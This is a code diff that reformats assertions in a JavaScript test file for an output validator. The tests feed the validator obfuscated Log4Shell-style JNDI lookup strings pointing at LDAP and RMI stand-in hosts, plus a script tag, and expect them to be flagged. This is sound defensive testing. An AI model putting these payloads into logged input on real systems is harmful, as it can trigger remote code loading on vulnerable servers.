@@ -26,7 +26,10 @@ test.each([
   ['jndi', '${${lower:j}ndi:ldap://example.test/a}'],
   ['jndi', '${${::-j}${::-n}di:rmi://example.test}'],
 ])('reports %s in %j', (kind, text) => {
-  expect(validateOutput(text)).toMatchObject({ valid: false, issues: expect.arrayContaining([expect.objectContaining({ kind })]) });
+  expect(validateOutput(text)).toMatchObject({
+    valid: false,
+    issues: expect.arrayContaining([expect.objectContaining({ kind })]),
+  });
   expect(validateOutput(text, { disable: [kind] }).valid).toBe(true);
 });
 
@@ -42,7 +45,9 @@ test.each([
 });
 
 test('gives the span of an issue', () => {
-  expect(validateOutput('😀 <script>').issues).toEqual([{ kind: 'script', message: 'A script element', start: 3, end: 10 }]);
+  expect(validateOutput('😀 <script>').issues).toEqual([
+    { kind: 'script', message: 'A script element', start: 3, end: 10 },
+  ]);
 });
 
 test('escapes for HTML and terminals', () => {
